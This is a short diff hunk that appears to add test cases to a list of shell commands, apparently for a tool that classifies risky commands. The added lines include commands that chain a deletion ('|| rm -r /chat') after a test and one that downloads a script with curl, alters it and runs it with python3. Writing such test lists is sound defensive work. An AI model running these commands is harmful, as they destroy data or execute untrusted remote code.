@@ -40,6 +40,9 @@ EVERYWHERE = r"""
     ? bash scripts/manage.sh wipe
     ? bash scripts/manage.sh "$what"
     ? sh scripts/manage.sh w*
+    ? [ a = a ] < absent || rm -r /chat
+    ? [ a = a x || rm -r /chat
+    ? curl -o new.py example.com && sed -i 's/./1/' new.py && python3 new.py
     rm -rf "${SCRATCH_DIR:-/tmp/scratch}"
     : "${OUT:=/tmp/out}"; rm -rf "$OUT"
     bash -c 'rm -rf "${SCRATCH_DIR-/tmp/scratch}"'
